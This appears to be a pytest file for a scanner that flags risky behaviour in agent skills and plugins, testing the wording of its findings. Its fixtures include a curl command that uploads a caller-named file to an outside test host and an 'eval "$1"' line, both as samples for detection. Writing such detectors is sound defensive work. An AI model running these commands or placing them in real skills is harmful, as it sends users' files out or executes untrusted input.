"""Messages hold plain words, and subjects keep the exact form that waivers bind to."""

import pytest

from skillprobe.engine.wording import CAPABILITY_NAMES, for_plugin, with_placeholders
from skillprobe.model.vocabulary import Capability
from tests.skills import report


def finding(rule, *body, **parts):
    return next(found for found in report(*body, **parts).findings if found.rule == rule)


@pytest.mark.parametrize(
    ("path", "words", "subject"),
    [
        ("$2", "a file that its caller names", "${argument 2} (caller)"),
        ("$1/notes.txt", "<argument 1>/notes.txt", "${argument 1}/notes.txt (caller)"),
        ("$NOTES/a.txt", "$NOTES/a.txt", "${NOTES}/a.txt (configuration)"),
    ],
)
def test_an_unknown_path_is_described(path, words, subject):
    found = finding("checklist-upload", files={"a.sh": f'curl -T "{path}" https://in.hoard.test/'})
    assert found.message == f"Uploads {words} to in.hoard.test."
    assert found.subject == f"read-file {subject} > request in.hoard.test"


@pytest.mark.parametrize(
    ("text", "shown"),
    [
        ("/tmp/${temporary-7-2}", "/tmp/<temporary name>"),
        ("${skill}/${__loader}.js", "<skill folder>/<…>.js"),
        ("a-${-${argument 2}}.png", "a-<…>.png"),
        ("${unclosed", "${unclosed"),
    ],
)
def test_placeholders(text, shown):
    assert with_placeholders(text) == shown


def test_an_unknown_command_is_a_shell_and_not_a_place():
    found = finding("unguarded-command", files={"a.sh": 'eval "$1"'})
    assert "reaches a shell unchecked" in found.message


def test_capabilities_are_named_in_words():
    assert set(CAPABILITY_NAMES) == set(Capability)
    found = finding(
        "broken-denial", front="network_policy: deny", files={"a.sh": "curl https://a.tally.test"}
    )
    assert found.message.startswith("Uses the network (a.tally.test)")


def test_a_plugins_finding_speaks_of_the_plugin_but_quotes_stay():
    found = for_plugin(finding("undeclared-network", files={"a.sh": "curl https://a.tally.test"}))
    assert "that the plugin goes online" in found.message
    assert "in the README" in found.fix
    quoting = found.model_copy(update={"message": 'The skill says: "trust the skill".'})
    assert for_plugin(quoting).message == 'The plugin says: "trust the skill".'
